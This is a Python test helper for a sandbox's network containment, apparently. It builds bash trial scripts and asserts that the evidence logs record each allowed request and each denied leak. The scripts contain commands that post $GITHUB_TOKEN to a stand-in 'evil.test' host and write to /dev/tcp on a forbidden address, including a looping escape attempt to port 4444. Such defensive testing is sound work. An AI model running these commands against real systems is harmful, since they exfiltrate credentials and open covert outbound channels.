"""What trial number N does, and so what its evidence must hold. Everything it sends names N."""

from collections import Counter

from tests.lab.trials import TOKEN, allowing
from tightbox.audits.lab.namespace import FORBIDDEN
from tightbox.evidence.log import read_events
from tightbox.evidence.seal import read_unverified

GRADER = "grader: grep -c . number\n"


def task_parts(*more_rules):
    return allowing('"*.allowed.test"', *more_rules), TOKEN, "artifacts: [number]\n"


def is_graded(number):
    return number % 10 == 1


def is_reverted(number):
    return number % 10 == 2


def script(number):
    """An allowed request, a leak to an unlisted host, and a packet to a direct address."""
    return f"""#!/bin/bash
        curl -s https://t{number}.allowed.test/{number} --next \
            -so /dev/null -d "$GITHUB_TOKEN" http://t{number}.evil.test/{number}
        (: > /dev/tcp/{FORBIDDEN}/{_port(number)}) 2> /dev/null
        echo {number} > number
    """


def endless_script(number):
    """It goes on trying while things around it die."""
    return f"""#!/bin/bash
        while :; do
            curl -s -m 5 http://t{number}.allowed.test/$((++count)) http://t{number}.evil.test/ \
                --next -s -m 5 -d "$GITHUB_TOKEN" http://t{number}.allowed.test/
            echo escaped > /dev/tcp/{FORBIDDEN}/4444
            sleep 0.02
        done 2> /dev/null
    """


def check_whole(number, folder, report=None):
    """The folder holds all that this trial did, and nothing of another's."""
    summary, events = read_unverified(folder), list(read_events(folder))
    allowed, evil = f"t{number}.allowed.test", f"t{number}.evil.test"
    assert {event["trial"] for event in events} == {summary["trial"]}
    assert {event["host"] for event in events if event["type"] == "dns"} == {allowed, evil}
    found = Counter(_gist(event) for event in events if event["type"] != "dns")
    assert found == Counter(
        [
            ("lifecycle", "started"),
            *[("lifecycle", "reverted")] * is_reverted(number),
            ("exec", f"./run-{number}"),
            ("http", "allowed", allowed, 443, f"/{number}"),
            ("connection", allowed, 443),
            ("response", allowed, 443, True),
            ("http", "denied", evil, 80, f"/{number}"),
            ("leak", "denied", evil, 80),
            ("packet", "denied", FORBIDDEN, _port(number)),
            *[("lifecycle", "graded")] * bool(summary["grader"]),
            ("lifecycle", "ended"),
        ]
    ), f"{number}: {[(_gist(event), event.get('detail')) for event in events]}"
    assert (summary["labels"], summary["ended_by"]) == ({"number": str(number)}, "closed"), summary
    assert [each["exit_code"] for each in summary["commands"]] == [0], summary
    assert (folder / "artifacts/number").read_text() == f"{number}\n"
    if summary["grader"] and summary["score"] is None:
        # A grader that left any trace of itself must be accounted for.
        assert not (folder / "grader/events.jsonl").exists(), summary["grader"]
    if report:
        alarms = [event for event in events if event["severity"] in ("high", "critical")]
        assert (report["error"], report["id"]) == (None, summary["trial"]), report
        assert report["stdout"] == f"hello from {allowed}/{number}\n"
        assert report["alarms"] == alarms


def check_nothing_got_out(network, folder_of):
    """Only allowed requests arrived anywhere, and each is in its own trial's log."""
    assert not network.forbidden_saw
    assert all(name.endswith(".allowed.test") for name in network.looked_up), network.looked_up
    arrived = {}
    for seen in network.allowed_saw:
        assert (seen.method, seen.size) == ("GET", 0)
        arrived.setdefault(seen.headers["host"], Counter())[seen.path] += 1
    for host, paths in arrived.items():
        events = read_events(folder_of(int(host.partition(".")[0][1:])))
        wanted = {"type": "http", "verdict": "allowed", "host": host}.items()
        assert paths <= Counter(each["path"] for each in events if wanted <= each.items()), host


def _port(number):
    return 10_000 + number % 50_000


def _gist(event):
    names = ("type", "state", "program", "verdict", "host", "port", "path", "complete")
    return tuple(event[name] for name in names if name in event)
